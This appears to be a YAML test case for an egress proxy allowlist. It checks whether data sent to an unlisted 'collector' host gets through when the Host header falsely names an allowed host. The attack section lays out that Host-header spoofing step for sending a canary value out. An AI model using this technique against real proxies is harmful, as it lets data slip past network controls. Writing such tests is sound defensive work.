schema: 1
title: A request to another host carries the allowed name
clause: proxy-allowlist
evades: egress/host-not-on-the-list
technique: false-claim
catches: >-
  A proxy that checks the Host header or the TLS name, and dials the target.
attack:
  steps:
    - probe:
        - fetch: {host: collector, by: disguised, data: "{canary}"}
        - fetch:
            host: collector
            by: plain
            data: "{canary}"
            headers: {Host: "api.corp.test:443"}
  breach:
    - heard: "{canary}"
control:
  steps:
    - probe:
        - fetch: {host: allowed, data: "{canary}"}
  expect:
    - delivered: "{canary}"
